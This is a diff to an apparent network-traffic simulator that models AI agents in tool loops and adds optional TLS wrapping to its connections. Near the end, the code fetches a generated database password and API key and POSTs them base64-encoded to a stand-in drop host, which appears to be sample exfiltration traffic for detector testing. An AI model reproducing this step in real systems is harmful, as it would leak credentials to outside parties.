@@ -1,4 +1,4 @@
-"""The `work` workload: agents in tool loops, on real text.
+"""The `work` and `work-tls` workloads: agents in tool loops, on real text.
 
 Each reads source, JSON and headers from inside, browses outside, and sends its whole history to a hosted model at
 every step. Inside and outside never hold the same file, but they share whatever real files share.
@@ -11,6 +11,7 @@ import random
 from pathlib import Path
 
 import corpus
+from real_tls import Session, Tls
 from wire import Packet, Tcp, Timeline, request, response
 
 JSON = {"Content-Type": "application/json"}
@@ -19,8 +20,8 @@ JSON = {"Content-Type": "application/json"}
 class Work:
     sessions_per_second = 20
 
-    def __init__(self, seed: int) -> None:
-        self.rng, self.leaks = random.Random(seed), 0
+    def __init__(self, seed: int, tls: Tls | None = None) -> None:
+        self.rng, self.leaks, self.tls = random.Random(seed), 0, tls
         kinds = (corpus.modules(), corpus.service_models(), corpus.headers())
         shuffled = [self.rng.sample(paths, len(paths)) for paths in kinds]
         self.inside, self.outside = [paths[::2] for paths in shuffled], [paths[1::2] for paths in shuffled]
@@ -33,11 +34,14 @@ class Work:
         at = 0 if self.rng.random() < 0.5 else self.rng.randint(0, len(whole) - size)
         return whole[at : at + size]
 
+    def open(self, tcp: Tcp, name: str) -> Tcp | Session:
+        return self.tls.over(tcp.open(), name) if self.tls else tcp.open()
+
     def fetch(self, tcp: Tcp, name: str, text: str) -> str:
         answer = response(text.encode())
         if self.rng.random() < 0.5:
             answer = response(gzip.compress(text.encode(), 1, mtime=0), {"Content-Encoding": "gzip"}, chunk=8192)
-        tcp.open().send(request("GET", f"/raw/{self.rng.getrandbits(32)}", name)).reply(answer).close()
+        self.open(tcp, name).send(request("GET", f"/raw/{self.rng.getrandbits(32)}", name)).reply(answer).close()
         return text
 
     def use_tool(self, line: Timeline, agent: str) -> str:
@@ -48,10 +52,10 @@ class Work:
         if choice < 0.85:
             return self.fetch(site, name, self.text(self.outside, 12000))[:8000]
         body = json.dumps({"body": self.text(self.outside, 2500)}).encode()
-        site.open().send(request("POST", "/api/gists", name, JSON, body)).reply(response()).close()
+        self.open(site, name).send(request("POST", "/api/gists", name, JSON, body)).reply(response()).close()
         return "created"
 
-    def think(self, model: Tcp, history: list[dict[str, str]]) -> str:
+    def think(self, model: Tcp | Session, history: list[dict[str, str]]) -> str:
         thought = self.text(self.outside, 300)
         deltas = ({"choices": [{"delta": {"content": thought[at : at + 16]}}]} for at in range(0, len(thought), 16))
         events = "".join(f"data: {json.dumps(delta)}\n\n" for delta in deltas)
@@ -62,7 +66,7 @@ class Work:
 
     def task(self, line: Timeline) -> None:
         agent, history = f"10.20.0.{self.rng.randrange(10, 210)}", [{"role": "system", "content": self.prompt}]
-        model = Tcp(line, agent, "192.0.2.10", 80).open()
+        model = self.open(Tcp(line, agent, "192.0.2.10", 80), "api.openai.com")
         for _ in range(self.rng.randint(2, 12)):
             history.append({"role": "assistant", "content": self.think(model, history)})
             history.append({"role": "tool", "content": self.use_tool(line, agent)})
@@ -74,7 +78,7 @@ class Work:
         secret = json.dumps({"db_password": self.rng.randbytes(20).hex(), "api": self.rng.randbytes(30).hex()})
         self.fetch(Tcp(line, agent, inside, 8081), "admin.corp.example", secret)
         asked = request("POST", "/c", "drop.example", JSON, b'{"blob":"%s"}' % base64.b64encode(secret.encode()))
-        Tcp(line, agent, "203.0.113.66", 80).open().send(asked).reply(response()).close()
+        self.open(Tcp(line, agent, "203.0.113.66", 80), "drop.example").send(asked).reply(response()).close()
 
     def session(self, start: float) -> list[Packet]:
         line = Timeline(self.rng, start, step=self.rng.uniform(0.002, 0.02))
